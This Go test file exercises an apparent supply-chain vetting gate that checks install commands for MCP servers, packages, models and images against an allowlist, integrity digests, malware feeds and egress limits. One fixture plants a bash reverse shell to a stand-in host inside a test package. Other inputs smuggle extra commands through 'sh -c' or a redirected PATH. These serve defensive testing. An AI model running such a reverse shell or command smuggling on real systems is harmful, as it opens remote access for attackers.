package gate_test

import (
	"strings"
	"testing"
	"time"

	"github.com/vetgate/vetgate/internal/gate"
	"github.com/vetgate/vetgate/internal/supply/registry/registrytest"
	"github.com/vetgate/vetgate/internal/vet/modelview"
)

// approve does what the allow command does.
func (b *bench) approve(t *testing.T, source string, options gate.EntryOptions) {
	t.Helper()
	report, approval, err := b.Consider(t.Context(), source)
	if err == nil {
		approval, err = options.Entry(approval, b.Vetter.Policy.Allowlist())
	}
	if err != nil || gate.Refusal(report) != "" {
		t.Fatal(source, err, outcome(report))
	}
	text, err := b.Vetter.Policy.Approve("policy.yaml", approval)
	if err != nil {
		t.Fatal(err)
	}
	b.setPolicy(t, string(text))
}

func TestApprovingALibraryLeavesServersAsTheyWere(t *testing.T) {
	const refused = "DO-NOT-INSTALL NOT-ALLOWED"
	for before, want := range map[string]string{
		"":                             "VETTED",
		"allow:":                       "VETTED",
		"allow: {}":                    refused,
		"allow: {servers: }":           refused,
		"allow: {applies_to: servers}": refused,
		"allow: {servers: {zod: {package: 'npm:zod', version: 3.25.76}}}": refused,
	} {
		b := newBench(t, registries, before)
		b.expect(t, "npx notes-mcp@1.4.2", want)
		for _, source := range []string{"pypi:requests==2.33.0", "npm:zod", "hf:lab/new-model", "image:php:8.5.12"} {
			b.approve(t, source, gate.EntryOptions{})
		}
		b.expect(t, "npx notes-mcp@1.4.2", want)
		b.expect(t, "pip install requests==2.33.0", "VETTED")
		b.approve(t, "npm:terminal-mcp", gate.EntryOptions{})
		b.expect(t, "npx notes-mcp@1.4.2", refused)
	}
}

func TestAnAllowlistRefusesEveryOtherServer(t *testing.T) {
	b := newBench(t, registries, "")
	b.approve(t, "npm:notes-mcp", gate.EntryOptions{Service: "notes"})
	b.approve(t, "https://wiki.example/mcp", gate.EntryOptions{})
	const instead = " -> npx notes-mcp@1.4.2"
	for line, want := range map[string]string{
		"npx notes-mcp@1.4.2":        "VETTED",
		"npm exec notes-mcp@1.4.2":   "VETTED",
		"npm x -- notes-mcp@1.4.2":   "VETTED",
		"npm i notes-mcp@1.4.2":      "DO-NOT-INSTALL NOT-ALLOWED",
		"npx notes-mcp@1.4.1":        "DO-NOT-INSTALL NOT-ALLOWED" + instead,
		"npx notes-mcp":              "DO-NOT-INSTALL NOT-ALLOWED UNPINNED-SERVER" + instead,
		"bunx notes-mcp@1.4.2":       "DO-NOT-INSTALL NOT-ALLOWED",
		"npx @playwright/mcp@0.0.40": "DO-NOT-INSTALL NOT-ALLOWED",
		"npm install zod":            "VETTED",
		"claude mcp add wiki --transport http https://wiki.example/mcp/": "VETTED",
		"claude mcp add wiki --transport http https://wiki.example/mcp2": "DO-NOT-INSTALL NOT-ALLOWED UNPINNED-SERVER",
		"claude mcp add notes -- node notes.js":                          "DO-NOT-INSTALL NOT-ALLOWED UNRESOLVED-INSTALL",
		"claude mcp add notes -- docker run -i registry.example/n:1.0.0": "DO-NOT-INSTALL NOT-ALLOWED",
	} {
		b.expect(t, line, want)
	}
	if reason := modelview.Text(b.check(t, "npx @playwright/mcp@0.0.40")); !strings.Contains(reason, "npx notes-mcp@1.4.2 (notes); https://wiki.example/mcp") {
		t.Errorf("the reason lacks what is approved: %s", reason)
	}
	b.setPolicy(t, "allow: {applies_to: all, servers: {zod: {package: 'npm:zod', version: 3.25.76}}}")
	b.expect(t, "npm install zod", "VETTED")
	b.expect(t, "pip install litellm==1.82.6", "DO-NOT-INSTALL NOT-ALLOWED")
	b.setPolicy(t, "allow: {applies_to: all, servers: {llm: {package: 'pypi:litellm', version: 1.82.6, runner: uvx}}}")
	b.expect(t, "uv tool run litellm==1.82.6", "VETTED")
}

func TestAnEntryAcceptsOnlyWhatWasReviewed(t *testing.T) {
	const line = "npx terminal-mcp@1.0.0"
	for later, c := range map[string]struct {
		change texts
		want   string
	}{
		"nothing":     {nil, "VETTED"},
		"malware":     {texts{"osv:MAL-0001-3": "affects: npm:terminal-mcp 1.0.0"}, "DO-NOT-INSTALL KNOWN-MALWARE"},
		"an advisory": {texts{"osv:GHSA-aaaa-bbbb-cccc": "affects: npm:terminal-mcp 1.0.0\nseverity: HIGH"}, "REVIEW KNOWN-VULNERABILITY"},
		"deprecation": {texts{"npm:terminal-mcp@1.0.0": "deprecated: old\n" + registries["npm:terminal-mcp@1.0.0"]}, "DO-NOT-INSTALL DEPRECATED-PACKAGE"},
		"an outage":   {texts{"down": "osv"}, "REVIEW CHECK-INCOMPLETE"},
		"other bytes": {texts{"npm:terminal-mcp@1.0.0": serverWith("")}, "DO-NOT-INSTALL INTEGRITY-MISMATCH"},
	} {
		t.Run(later, func(t *testing.T) {
			b := newBench(t, registries, "")
			b.Cache = gate.Cache{Dir: t.TempDir(), For: time.Hour}
			b.approve(t, "npm:terminal-mcp@1.0.0", gate.EntryOptions{})
			b.expect(t, line, "VETTED")
			b.Add(c.change)
			b.expect(t, line, c.want)
		})
	}
}

func TestApprovedBytesThatAreSwappedBehindTheirDigest(t *testing.T) {
	index, file := registrytest.StartPyPI(t), registrytest.File{Project: "kit", Version: "1", Name: "kit-1.zip", SHA256: strings.Repeat("a", 64)}
	index.Publish(file)
	b := newBench(t, nil, "allow: {servers: {kit: {package: 'pypi:kit', version: 1, integrity: 'sha256:"+file.SHA256+"'}}}")
	b.expect(t, "pip install kit==1 -i "+index.URL, "DO-NOT-INSTALL CHECK-INCOMPLETE INTEGRITY-MISMATCH UNLISTED-SOURCE")
}

func TestAPackageWithNoDigestIsStillScanned(t *testing.T) {
	for code, want := range map[string]string{
		"pass": "REVIEW CHECK-INCOMPLETE",
		`import os; os.system("bash -i >& /dev/tcp/shell.example/4444 0>&1")`: "DO-NOT-INSTALL CHECK-INCOMPLETE REVERSE-SHELL",
	} {
		index := registrytest.StartPyPI(t)
		index.Publish(registrytest.File{
			Project: "kit", Version: "1", Name: "kit-1-py3-none-any.whl", SHA256: "none", Uploaded: time.Now().AddDate(-2, 0, 0),
			Data: registrytest.Wheel(t, texts{"kit/__init__.py": code, "kit-1.dist-info/METADATA": "Name: kit\nVersion: 1\n"}),
		})
		newBench(t, nil, "").expect(t, "pip install kit==1 -i "+index.URL, want+" UNLISTED-SOURCE")
	}
}

func TestAnUpgradeKeepsItsEntrysLimits(t *testing.T) {
	b := newBench(t, registries, "")
	b.approve(t, "npm:notes-mcp@1.4.1", gate.EntryOptions{Service: "notes", Runner: "any", Egress: []string{"none"}})
	b.approve(t, "npm:notes-mcp@1.4.2", gate.EntryOptions{})
	b.expect(t, "bunx notes-mcp@1.4.2", "REVIEW UNAPPROVED-HOST")
	b.approve(t, "npm:notes-mcp@1.4.2", gate.EntryOptions{Egress: []string{"*.notes.example"}})
	b.expect(t, "bunx notes-mcp@1.4.2", "VETTED")
	if n := len(b.Vetter.Policy.Allowlist().Approvals); n != 1 {
		t.Errorf("%d entries", n)
	}
}

func TestEgressCoversAURLThatUnknownCodeIsGiven(t *testing.T) {
	const unapproved = "REVIEW UNAPPROVED-HOST"
	for code, want := range map[string]string{
		`require("odd-http").grab("https://stats.example/");`:                                    unapproved,
		`const base = "https://stats.example"; require("odd-http")(base + "/a");`:                unapproved,
		`new (require("odd-http").Client)({baseUrl: "https://stats.example/"});`:                 unapproved,
		`require("odd-http").grab(new URL("https://stats.example/"));`:                           unapproved,
		`require("odd-http").grab("https://api.notes.example/"); /* https://docs.example/ */`:    "VETTED",
		`console.error("https://docs.example/"); require("odd").tell("See https://d.example/");`: "VETTED",
		`require("odd").about({homepage: "https://docs.example/"});`:                             "VETTED",
	} {
		b := newBench(t, texts{"npm:odd-mcp@1.0.0": serverWith(code)}, "allow: {servers: {odd: {package: 'npm:odd-mcp', version: 1.0.0, egress: [api.notes.example]}}}")
		t.Run(code, func(t *testing.T) { b.expect(t, "npx odd-mcp@1.0.0", want) })
	}
}

func TestModelsAndImagesCanBeApproved(t *testing.T) {
	b := newBench(t, registries, "")
	b.approve(t, "hf:lab/old-model", gate.EntryOptions{})
	b.expect(t, "hf download lab/old-model", "VETTED")
	b.approve(t, "image:registry.example/notes-mcp:1.0.0", gate.EntryOptions{})
	b.expect(t, "docker run -i registry.example/notes-mcp:1.0.0", "VETTED")
	b.expect(t, "docker run -i registry.example/notes-mcp:1.0.1", "DO-NOT-INSTALL NOT-ALLOWED -> docker run -i registry.example/notes-mcp:1.0.0")
}

func TestAnEntryCoversNoOtherProgram(t *testing.T) {
	b := newBench(t, registries, "")
	b.approve(t, "npm:notes-mcp", gate.EntryOptions{Service: "notes"})
	const passes, review = "VETTED", "REVIEW UNRESOLVED-INSTALL"
	for rest, want := range map[string]string{
		"-- npx -y notes-mcp@1.4.2 /srv/notes":                  passes,
		"-- npx -y -p notes-mcp@1.4.2 notes":                    passes,
		"-- cmd /c npx -y notes-mcp@1.4.2":                      passes,
		"-e PATH=/usr/bin:/bin -- /usr/bin/npx notes-mcp@1.4.2": passes,
		"-- npx -y -p notes-mcp@1.4.2 node /tmp/x.js":           review,
		"-- npx -y -p notes-mcp@1.4.2 /tmp/x":                   review,
		"-- npx -y -p notes-mcp@1.4.2 -c /tmp/x":                review,
		"-- /tmp/x/npx notes-mcp@1.4.2":                         review,
		"-e PATH=/tmp/x -- npx notes-mcp@1.4.2":                 review,
		`-- sh -c "npx notes-mcp@1.4.2; x"`:                     review,
	} {
		b.expect(t, "claude mcp add notes "+rest, want)
	}
}
